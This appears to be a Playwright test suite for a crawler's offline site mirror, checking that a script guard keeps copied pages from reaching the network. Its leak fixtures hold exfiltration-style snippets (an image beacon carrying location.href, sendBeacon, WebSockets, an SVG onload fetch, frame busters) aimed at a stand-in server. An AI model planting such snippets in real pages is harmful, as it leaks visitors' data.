"""A mirror stays offline, and the site's scripts help and do no harm."""

import pytest
from playwright.sync_api import expect

from crawler_project.export.offline.scripts import guarded_script
from tests.support.crawler import wait_until
from tests.support.firefox import firefox
from tests.support.mirror import Mirror, article, script, tab_at
from tests.support.server import Reply, image, page, redirect, text

expect.set_options(timeout=20_000)


@pytest.mark.parametrize(("before", "after"), [
    ("location.href = a", "sitecrawl.as(location).href = a"),
    ("e.defaultView.location = f(location)", "sitecrawl.at(e.defaultView).location = f(sitecrawl.as(location))"),
    ("if (a) location = b", "if (a) sitecrawl.at(window).location = b"),
    ("import a, {b} from './é'; import'c'", "import a, {b} from 'sitecrawl-import:./é'; import'sitecrawl-import:c'"),
    ("import(a + import.meta.url)", 'sitecrawl.import("u",a + sitecrawl.meta("u").url)'),
    ("function f(location) { location = 1 } ({location: 1, import() {}}).location; this.location", None),
    ("'location.href'; /location/; new a.location.B; a?.b.location; geolocation.x // import('a')", None),
])  # fmt: skip
def test_a_script_changes_only_where_it_moves_or_imports(before, after):
    assert guarded_script(before.encode(), "u").decode() == (after or before)


def leaky(other):
    url = other.url("/leak")
    tries = [
        f"new Image().src = '{url}?' + location.href", "fetch('/api', {method: 'POST'})", f"fetch('{url}')",
        f"navigator.sendBeacon('{url}')", f"new WebSocket('{url.replace('http', 'ws')}')", f"open('{url}')",
        f"location.href = '{url}'", f"top.location = '{url}'", f"eval(\"location.replace('{url}')\")",
        f"Object.assign(document.createElement('a'), {{href: '{url}', target: '_blank'}}).click()", "out.click()",
        "document.forms[0].submit()", f"new Worker(URL.createObjectURL(new Blob([\"fetch('{url}')\"])))",
        "location.href = '/next'", "location.reload()",
    ]  # fmt: skip
    return article(
        f"<meta http-equiv=refresh content='0; url={url}'><link rel=prefetch href={url}><img src={url}.png>"
        f"<iframe src={url}></iframe><object data=/drawing.svg></object><a id=out href={other.url('/wanted')}>out</a>"
        f"<form method=post action={url}><button>Send</button></form><a href=/next>next</a>"
        + "".join(f"<script>{attempt}</script>" for attempt in tries)
        + "<script>setTimeout(() => document.title = 'Done', 700)</script>"
    )


@pytest.fixture
def leaky_mirror(crawl, serve):
    other = serve({"/robots.txt": text("User-agent: *\nDisallow: /"), "*": page(title="Outside")}, "127.0.0.2")
    drawing = f"""<svg xmlns="http://www.w3.org/2000/svg" onload="fetch('{other.url()}')">
        <script>fetch('{other.url()}')</script><image href="{other.url("/i.png")}"/></svg>"""
    site = serve({"/": leaky(other), "/next": article(), "/drawing.svg": text(drawing, "image/svg+xml")})
    mirror = Mirror(crawl, site)
    other.forget()
    return mirror, site, other


@pytest.mark.browser
def test_only_the_reader_s_click_leaves_the_copy(leaky_mirror):
    mirror, site, other = leaky_mirror
    with tab_at(mirror.url(), "127.0.0.2") as tab:
        expect(tab).to_have_title("Done")
        tab.click("button")
        expect(tab.get_by_role("status")).to_contain_text("not sent")
        assert (site.hits, other.hits, len(tab.context.pages), tab.url) == ([], [], 1, mirror.url())
        tab.click("#out")
        expect(tab).to_have_title("Outside")
        assert other.asked()[0] == "/wanted"
        assert "Referer" not in other.hits[0].headers


@pytest.mark.browser
def test_firefox_stays_offline_too(leaky_mirror, tmp_path):
    mirror, site, other = leaky_mirror
    with firefox(tmp_path) as browser:
        browser.goto(mirror.url())
        wait_until(lambda: browser.evaluate("document.title") == "Done")
        assert (site.hits, other.hits) == ([], [])


APP = {
    "/": article("""<a id=link href=/Guide/glazes>Glazes</a><a id=menu href=/Guide/glazes>Menu</a>
        <a id=dead href=/Guide/glazes>Dead</a><button id=push>Push</button>
        <img id=hover src=/Nav/Dim.png onmouseover="src = '/Nav/Lit.png'">
        <div id=made></div>
        <script type=importmap>{"imports": {"pots/": "/js/"}}</script><script type=module src=/js/Main.js?v=1></script>
        <script>document.write("<script src='/js/Written.js'><\\/script>")</script><script>done(written)</script>
        <script defer src=/js/After.js></script>""",
        "Home"),
    "/Guide/glazes": article("<script>if (location.pathname != '/Guide/glazes') root.innerHTML = 'Not found'</script>"),
    "/old": redirect("/Guide/glazes"),
    "/js/Written.js": script("var written = 'written', done = (word) => made.append(word + ' ')"),
    "/js/Main.js?v=1": script("""import {a} from 'pots/A.js'; done(a); window.fromModule = 'after';
        document.addEventListener('DOMContentLoaded', () => done('ready'));
        document.addEventListener('click', (event) => event.preventDefault());
        dead.onclick = () => { location.assign('/Guide/glazes.data'); document.body.className = 'busy' };
        push.onclick = () => history.pushState(0, '', '/old'); menu.onclick = () => done('menu');
        if (link.host == location.host) done('local');
        import('./Late.js').then((late) => done(late.default));
        fetch('/words.json?t=' + Date.now()).then((r) => r.json()).then(done);
        const call = new XMLHttpRequest; call.open('GET', '/words.json'); call.responseType = 'json';
        call.onload = () => done('xhr' + call.response); call.send();
        const worker = new Worker('/js/Work.js');
        worker.onmessage = (event) => done(event.data); worker.postMessage('w');
        made.insertAdjacentHTML('beforeend', `<img src="/Nav/${'Dim'}.png"><a id=written href="/old">old</a>`);"""),
    "/js/After.js": script("""done(fromModule); onload = () => done('loaded'); document.head.append(Object.assign(
        document.createElement('link'),
        {rel: 'stylesheet', crossOrigin: '', href: '/s.css', onload: () => done('css')}))"""),
    "/s.css": text("", "text/css"),
    "/js/A.js": script("import './B.js'; export const a = 'module'"), "/js/B.js": script("import './A.js'"),
    "/js/Late.js": script("export default '晚'"),
    "/js/Work.js": script("onmessage = (e) => postMessage(e.data + 'orker')"),
    "/words.json": text('"茶"', "application/json"), "/Nav/Dim.png": image(), "/Nav/Lit.png": image(),
}  # fmt: skip
DONE = {"written", "after", "loaded", "css", "module", "ready", "local", "晚", "茶", "xhr茶", "worker", "old"}
WORDS = "document.getElementById('made').innerText.split(/\\s+|(?<=old)/)"


def filler(count):
    """So many pictures that the guard cannot have every address at hand."""
    pictures = "".join(f"<img src=/f/{number}.png>" for number in range(count))
    return {
        "/": APP["/"].replace("<a id=link", f"<noscript>{pictures}</noscript><a id=link"),
        **{f"/f/{number}.png": image() for number in range(count)},
    }


@pytest.mark.browser
@pytest.mark.parametrize("pictures", [0, 1600])
def test_scripts_find_their_files_and_links_lead_on(crawl, serve, pictures):
    mirror = Mirror(crawl, serve(APP | (filler(pictures) if pictures else {})))
    assert (mirror.root / "@sitecrawl/files").exists() == bool(pictures)
    with tab_at(mirror.url()) as tab:
        wait_until(lambda: set(tab.evaluate(WORDS)) >= DONE)
        tab.hover("#hover")
        wait_until(lambda: "Lit" in tab.evaluate("hover.naturalWidth ? hover.currentSrc : ''"))
        wait_until(lambda: tab.evaluate("made.querySelector('img').naturalWidth"))
        tab.click("#menu")
        expect(tab.locator("#made")).to_contain_text("menu")
        for way in ("#link", "#dead", "#push", "a#written"):
            tab.click(way)
            expect(tab).to_have_title("Glazes")
            tab.wait_for_load_state()
            assert "Celadon" in tab.inner_text("body")
            tab.go_back()
            expect(tab.locator("#made")).to_contain_text("worker")


@pytest.mark.browser
def test_firefox_runs_them_too(crawl, serve, tmp_path):
    mirror = Mirror(crawl, serve(APP))
    with firefox(tmp_path) as browser:
        browser.goto(mirror.url())
        wait_until(lambda: set(browser.evaluate(WORDS)) >= DONE)
        browser.click("#link")
        wait_until(lambda: browser.evaluate("document.title") == "Glazes")


@pytest.mark.browser
def test_a_page_outlives_the_scripts_that_would_harm_it(crawl, serve):
    cover = "<div id=wait style='position:fixed;inset:0;background:white'></div>"
    fails = "<script>fetch('/api/me').then(() => wait.remove()).catch(() => {{ {} }})</script>".format
    harms = {
        "/wiped": fails("document.body.innerHTML = '<h1>Network error</h1>'"),
        "/at-once": "<script>root.innerHTML = ''</script>",
        "/sent-away": fails("location.href = '/'"),
        "/covered": cover + fails(""),
        "/error-over": fails("document.body.insertAdjacentHTML('beforeend', `" + cover[:-6] + "<button>Retry`)"),
        "/late": "<script>setTimeout(() => fetch('/x').catch(() => root.remove()), 200)</script>",
    }
    stub = {"/stub": "<title>Stub</title><script>location.replace('/sent-' + 'away')</script>"}
    pages = {path: article(harm) for path, harm in harms.items()}
    mirror = Mirror(crawl, serve({"/": page(*harms, *stub), **pages, **stub}), RENDER="off")
    with tab_at(mirror.url()) as tab:
        for path in (*harms, *stub):
            tab.goto(mirror.url(path), wait_until="commit")
            tab.keyboard.press("PageDown")
            tab.wait_for_timeout(300)
            tab.click("#prose")  # it waits until nothing covers the text
            expect(tab).to_have_title("Glazes")


@pytest.mark.browser
def test_a_gbk_page_keeps_its_text_and_its_scripts(crawl, serve):
    source = "<script src=/s.js></script><script>document.title = word + '瓷' + location.pathname</script>"
    source += "<p onclick=\"location = '/页'\">镕"
    site = serve({
        "/": Reply(source.encode("gbk"), "text/html; charset=gbk"), "/页": page(title="Next"),
        "/s.js": text("word = '脚本'".encode("gbk"), "text/javascript"),
    })  # fmt: skip
    with tab_at(Mirror(crawl, site).url()) as tab:
        assert (tab.title(), tab.inner_text("p")) == ("脚本瓷/", "镕")
        tab.click("p")
        expect(tab).to_have_title("Next")


@pytest.mark.browser
def test_a_search_box_leads_to_the_site_s_own_results_or_to_ours(crawl, serve):
    forms = "<form action=/search.html><input id=own name=q></form><form action=/><input id=ours name=s></form>"
    results = "<ul id=hits></ul><script>fetch('/i.json').then(() => hits.append(location.search))</script>"
    site = serve(
        {
            "/": article(forms + "<a href=/search.html>s</a>"),
            "/search.html": results,
            "/i.json": text("1", "application/json"),
        }
    )
    mirror = Mirror(crawl, site)
    with tab_at(mirror.url()) as tab:
        for field, found in (("#own", "?q=kiln"), ("#ours", "Glazes")):
            tab.goto(mirror.url())
            tab.fill(field, "kiln")
            tab.press(field, "Enter")
            expect(tab.locator("#hits, #results")).to_contain_text(found)


OLD_WAYS = """<img id=plus width=20 src=plus.png
onclick="src = getAttribute('src') == 'plus.png' ? 'minus.png' : 'plus.png'">
<iframe name=f></iframe><iframe src=/buster.html></iframe>
<form action=/b.html target=f><button id=send>Go</button></form>
<button id=pop onclick="window.open('').document.write('<title>Print</title>')">Print</button>
<table><thead><tr><th>Jar<tbody id=rows>ROWS</table>
<script>onload = () => { frames.f.location.href = '/' + 'a.html'; rows.replaceChildren(rows.firstChild) }</script>
<a href=/a.html>a</a><a href=/b.html>b</a>"""


@pytest.mark.browser
def test_the_guard_breaks_none_of_the_old_ways(crawl, serve):
    other = serve({"*": page()}, "127.0.0.2")
    rows = "".join(f"<tr><td>{a}{b}{c}jar" for a in "abcdef" for b in "abcdef" for c in "abcdef")
    buster = (
        f"""<script>setTimeout("top.location = '{other.url()}'"); top["location"].href = '{other.url()}'</script>"""
    )
    site = serve({
        "/": article(OLD_WAYS.replace("ROWS", rows)), "/buster.html": article(buster), "/plus.png": image(),
        "/minus.png": image(), "/a.html": "<p>First</p>", "/b.html": "<p>Second</p>",
    })  # fmt: skip
    with tab_at(Mirror(crawl, site).url(), "127.0.0.2") as tab:
        frame = tab.frame_locator("[name=f]").locator("p")
        expect(frame).to_have_text("First")
        tab.wait_for_timeout(500)
        expect(tab.locator("#rows tr")).to_have_count(1)
        for name in ("minus.png", "plus.png", "minus.png"):
            tab.click("#plus")
            expect(tab.locator("#plus")).to_have_attribute("src", name)
        tab.click("#send")
        expect(frame).to_have_text("Second")
        with tab.expect_popup() as opened:
            tab.click("#pop")
        expect(opened.value).to_have_title("Print")
    assert other.hits == []
